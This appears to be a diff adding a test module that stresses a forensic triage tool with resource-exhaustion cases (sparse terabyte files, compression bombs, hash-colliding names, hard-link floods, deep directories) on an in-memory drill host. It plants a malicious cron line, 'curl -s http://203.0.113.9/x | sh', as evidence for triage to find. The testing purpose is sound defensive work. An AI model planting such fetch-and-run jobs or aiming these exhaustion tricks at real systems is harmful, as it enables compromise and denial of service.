@@ -1,0 +1,286 @@
+"""Ways to hang or blind coldread, each laid over the drill host on a tmpfs.
+
+An assault takes the root and `size`, which chooses between a small and a full figure. It returns the
+words of a gap that triage must give, if any, and the subjects of the further findings that it must make.
+"""
+import functools
+import gzip
+import itertools
+import lzma
+import os
+import resource
+import subprocess
+import sys
+import time
+
+import harness
+import live
+import plant as drill
+from harness import Answer, place, write
+
+TERABYTE = 1 << 40
+MEMORY_CAP = 64 << 20
+RAN_OUT = "time ran out for the area"
+JOB = "* * * * * root curl -s http://203.0.113.9/x | sh\n"
+ASSAULTS = {}
+
+
+def assault(function):
+    ASSAULTS[function.__name__] = function
+    return function
+
+
+def on_tmpfs(test):
+    """Gives the test the drill host, in memory and in namespaces of its own."""
+    @functools.wraps(test)
+    def enter(root):
+        live.run_in_namespaces(test, root)
+
+    def inside(root):
+        subprocess.run(["mount", "-t", "tmpfs", "-o", "nr_inodes=0,mode=755", "tmpfs", root], check=True)
+        drill.plant(root)
+        test(root)
+    enter.inside = inside
+    return enter
+
+
+def capped(root, *arguments, timeout=120, statuses=(0,)):
+    done = subprocess.run([*harness.program(), "--root", root, *arguments, "--format", "jsonl"], env={},
+                          capture_output=True, stdin=subprocess.DEVNULL, timeout=timeout,
+                          preexec_fn=lambda: resource.setrlimit(resource.RLIMIT_AS, (MEMORY_CAP, MEMORY_CAP)))
+    assert done.returncode in statuses, (arguments, done.returncode, done.stderr)
+    answer = Answer(done.stdout)
+    answer.error = done.stderr.decode()
+    return answer
+
+
+def subjects(answer):
+    return {finding["subject"] for finding in answer.where(type="finding") if finding["level"] != "low"}
+
+
+def withstand(root, name, full, seconds):
+    """Only the endless assaults get few seconds, so a slow machine fails no other.
+
+    Triage must end, keep the drill's findings, add the assault's and no other, and say what it skipped.
+    """
+    before = capped(root).where(type="finding")
+    known = subjects(before)
+    gap, added = ASSAULTS[name](root, lambda small, large: large if full else small)
+    started = time.monotonic()
+    hurry = ["--seconds", str(seconds if name.startswith("endless") else 600)]
+    answer = capped(root, *([] if full else hurry))
+    took = time.monotonic() - started
+    reasons = [f"{gap['source']}: {gap['reason']}" for gap in answer.gaps]
+    assert not gap or any(gap in reason for reason in reasons), (gap, reasons[:20])
+    wanted = known | set(added)
+    false = [f for f in answer.where(type="finding") if f["subject"] in subjects(answer) - wanted]
+    lost = wanted - subjects(answer)
+    # On a slow machine, a flood of jobs or homes may cost findings of persistence, if that is said.
+    if full and not name.startswith("endless") and any("persistence' after" in reason for reason in reasons):
+        lost -= set(before.where(area="persistence").column("subject")) | {"/etc/cron.d/z"}
+    assert not lost and not false, (lost, false[:3], reasons[:20])
+    return took, reasons
+
+
+def append(root, path, text):
+    with open(place(root, path), "ab") as file:
+        file.write(text.encode() if isinstance(text, str) else text)
+
+
+def hollow(root, path, before=b"", after=b""):
+    append(root, path, before)
+    os.truncate(place(root, path), TERABYTE)
+    append(root, path, after)
+
+
+def fill(directory, names):
+    directory.mkdir(parents=True, exist_ok=True)
+    descriptor = os.open(directory, os.O_RDONLY)
+    for name in names:
+        os.mknod(name, 0o100644, dir_fd=descriptor)
+    os.close(descriptor)
+
+
+def around(root, decoys):
+    """A real job before the decoys, and one after."""
+    write(root, "/etc/cron.d/a", JOB)
+    write(root, "/etc/cron.d/m", "".join(decoys))
+    write(root, "/etc/cron.d/z", JOB)
+    return ["/etc/cron.d/a", "/etc/cron.d/z"]
+
+
+@assault
+def files_in_tmp(root, size):
+    fill(root / "tmp", (f"f{n}" for n in range(size(21_000, 1_000_000))))
+    return "/tmp: too many files for triage", []
+
+
+@assault
+def colliding_names(root, size):
+    """These collide under the multiplicative hashes, which have no key."""
+    names = ["".join(parts) for pair in (("Aa", "BB"), ("Ez", "FY"))
+             for parts in itertools.product(pair, repeat=size(9, 15))]
+    fill(root / "tmp", names)
+    append(root, "/etc/group", "".join(f"{name}:x:{5000 + n}:{name}\n" for n, name in enumerate(names)))
+    return None, around(root, (f"{name}=1\n" for name in names))
+
+
+@assault
+def cron_lines(root, size):
+    return None, around(root, ["* * * * * root /usr/bin/sh -c true\n"] * size(3000, 100_000))
+
+
+@assault
+def cron_lines_with_distinct_targets(root, size):
+    count = size(2000, 100_000)
+    for n in range(count):
+        write(root, f"/opt/jobs/{n}", "#!/bin/sh\nlogger done\n", drill.INSTALLED + "Z", 0o755)
+    return None, around(root, (f"* * * * * root /opt/jobs/{n}\n" for n in range(count)))
+
+
+@assault
+def accounts(root, size):
+    count = size(2000, 100_000)
+    append(root, "/etc/passwd", "early:x:0:0::/:/bin/sh\n"
+           + "".join(f"u{n}:x:{70000 + n}:1000::/home/u{n}:/bin/sh\n" for n in range(count))
+           + "late:x:0:0::/:/bin/sh\n")
+    append(root, "/etc/shadow", "".join(f"u{n}:*:20395:0:99999:7:::\n" for n in range(count)))
+    return None, ["early", "late"]
+
+
+@assault
+def accounts_with_homes(root, size):
+    count = size(100, 100_000)
+    append(root, "/etc/passwd", "".join(f"u{n}:x:{70000 + n}:1000::/home/u{n}:/bin/sh\n"
+                                        for n in range(count)))
+    for n in range(count):
+        os.mkdir(root / f"home/u{n}")
+    return None, []
+
+
+@assault
+def environment_files(root, size):
+    write(root, "/etc/default/many", "".join(f"V{n}=value\n" for n in range(3000)))
+    write(root, "/etc/systemd/system/many.service", "[Service]\n"
+          + "EnvironmentFile=/etc/default/many\n" * size(100, 3000) + "ExecStart=/usr/bin/sh $V1\n")
+    write(root, "/etc/systemd/system/real.service", "[Service]\nExecStart=/dev/shm/real\n")
+    return None, ["/etc/systemd/system/real.service"]
+
+
+@assault
+def deep_directories(root, size):
+    for top in ("tmp", "etc/cron.d", "etc/systemd/system", "home/dbadmin", "var/log"):
+        os.chdir(root / top)
+        for _ in range(size(200, 10_000)):
+            os.mkdir("d")
+            os.chdir("d")
+    os.chdir("/")
+    return "longer or deeper than the limit", []
+
+
+@assault
+def sparse_logs(root, size):
+    for name in ("auth.log", "auth.log.2.gz", "syslog", "wtmp", "btmp", "lastlog", "audit/audit.log",
+                 "dpkg.log",
+                 "nginx/access.log", f"journal/{'0' * 32}/system.journal"):
+        hollow(root, f"/var/log/{name}")
+    return "/var/log/auth.log: a run of", []
+
+
+@assault
+def sparse_histories(root, size):
+    hollow(root, "/root/.bash_history", after=b"\ncurl -s http://203.0.113.9/x | sh\n")
+    return "/root/.bash_history: a run of", ["/root/.bash_history"]
+
+
+@assault
+def sparse_databases(root, size):
+    for path in ("/var/lib/wtmpdb/wtmp.db", "/var/lib/lastlog/lastlog2.db", "/var/lib/rpm/rpmdb.sqlite"):
+        hollow(root, path, b"SQLite format 3\0")
+        hollow(root, path + "-wal")
+    for path in ("/var/lib/dpkg/status", "/var/lib/dpkg/info/bash.list", "/var/lib/dpkg/info/cron.md5sums",
+                 "/lib/apk/db/installed", "/lib/apk/db/scripts.tar", "/etc/passwd", "/etc/shadow",
+                 "/etc/group"):
+        hollow(root, path.replace("/lib/apk", "/usr/lib/apk"))
+    return "/var/lib/dpkg/status: a run of", []
+
+
+@assault
+def sparse_scripts(root, size):
+    hollow(root, "/etc/cron.d/hollow", after=("\n" + JOB).encode())
+    hollow(root, "/opt/job.sh", b"#!/bin/sh\n")
+    hollow(root, "/var/www/html/index.php", b"<?php\n")
+    for path in ("/etc/profile", "/etc/sudoers", "/etc/ssh/sshd_config", "/root/.ssh/authorized_keys",
+                 "/etc/systemd/system/hollow.service", "/etc/hostname", "/etc/fstab"):
+        hollow(root, path)
+    append(root, "/etc/crontab", "* * * * * root /opt/job.sh\n")
+    return "/etc/cron.d/hollow: a run of", ["/etc/cron.d/hollow"]
+
+
+@assault
+def sparse_executables(root, size):
+    for path in (drill.PAYLOAD_PATH, "/usr/bin/bash"):
+        hollow(root, path)
+    return "larger than", []
+
+
+@assault
+def growing_logs(root, size):
+    """The writer ends with the test's PID namespace."""
+    script = ("import sys\nfiles = [open(path, 'ab', 0) for path in sys.argv[1:]]\nprint(flush=True)\n"
+              f"for _ in range({size(500, 20_000)}):\n"
+              "    for file in files: file.write(b'Mar 14 06:30:00 db-prod-01 cron[1]: tick\\n' * 200)\n")
+    writer = subprocess.Popen([sys.executable, "-c", script, root / "var/log/auth.log",
+                               root / "var/log/syslog"],
+                              stdout=subprocess.PIPE)
+    writer.stdout.readline()
+    return None, []
+
+
+@assault
+def compression_bombs(root, size):
+    line = b"Mar  1 00:00:00 db-prod-01 kernel: " + b"a" * 4060 + b"\n"
+    members = size(100, 50_000)
+    write(root, "/var/log/auth.log.3.gz", gzip.compress(line * 256) * members)
+    write(root, "/var/log/auth.log.4.xz", lzma.compress(line * 256, preset=0) * size(1, members))
+    for n in range(size(0, 200)):
+        write(root, f"/var/log/syslog.{n + 1}.gz", gzip.compress(b"\n" * (1 << 20)) * 1000)
+    return size("decompression bomb", RAN_OUT), []
+
+
+def slow_to_read(root, path, line=b"\n"):
+    """Hours of work in a megabyte: a thousand names for a file of a million lines."""
+    first = write(root, path.format(0), line * 1_000_000)
+    for n in range(1, 4000):
+        os.link(first, place(root, path.format(n)))
+
+
+@assault
+def endless_cron_files(root, size):
+    write(root, "/etc/cron.d/a", JOB)
+    slow_to_read(root, "/etc/cron.d/m{}", b"#\n")
+    return f"{RAN_OUT} 'persistence'", ["/etc/cron.d/a"]
+
+
+@assault
+def endless_package_lists(root, size):
+    """The lists that are never reached own the setuid program, which is therefore not unpackaged."""
+    status = root / "var/lib/dpkg/status"
+    slow_to_read(root, "/var/lib/dpkg/info/a{}.list", b"/.\n")
+    status.write_text("".join(f"Package: a{n}\nStatus: install ok installed\nVersion: 1\n\n"
+                              for n in range(4000))
+                      + status.read_text())
+    write(root, "/usr/bin/passwd", drill.elf_header() + b"passwd", drill.INSTALLED + "Z", 0o4755)
+    append(root, "/var/lib/dpkg/info/systemd.list", "/usr/bin/passwd\n")
+    return "the package database was not read whole", []
+
+
+def make_tests(module, full, seconds):
+    """A test for each assault, among the module's globals."""
+    def make(name):
+        def test(root):
+            took, _ = withstand(root, name, full, seconds)
+            assert not full or took < seconds, took
+        test.__name__, test.__module__ = f"test_{name}", module["__name__"]
+        return on_tmpfs(test)
+    module.update({f"test_{name}": make(name) for name in ASSAULTS})
